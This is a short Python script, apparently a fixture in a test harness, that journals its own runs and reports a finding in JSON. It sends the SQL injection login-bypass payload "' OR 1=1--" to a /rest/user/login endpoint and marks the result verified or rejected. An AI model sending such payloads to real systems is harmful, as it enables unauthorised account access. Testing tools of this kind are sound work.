"""The fault harness's witness: an agent that keeps a journal of its own runs, apart from the store."""

import json
import sys
from http.client import HTTPConnection

url, journal = sys.argv[1:]


def note(word: str) -> None:
    with open(journal, "a") as file:
        file.write(f"{word}\n")


note("began")
connection = HTTPConnection(url.removeprefix("http://"))
login = json.dumps({"email": "' OR 1=1--", "password": "x"})
connection.request("POST", "/rest/user/login", login, {"Content-Type": "application/json"})
claim = "verified" if connection.getresponse().status == 200 else "rejected"
print(json.dumps({"findings": [{"type": "sqli", "endpoint": "/rest/user/login", "claim": claim}]}))
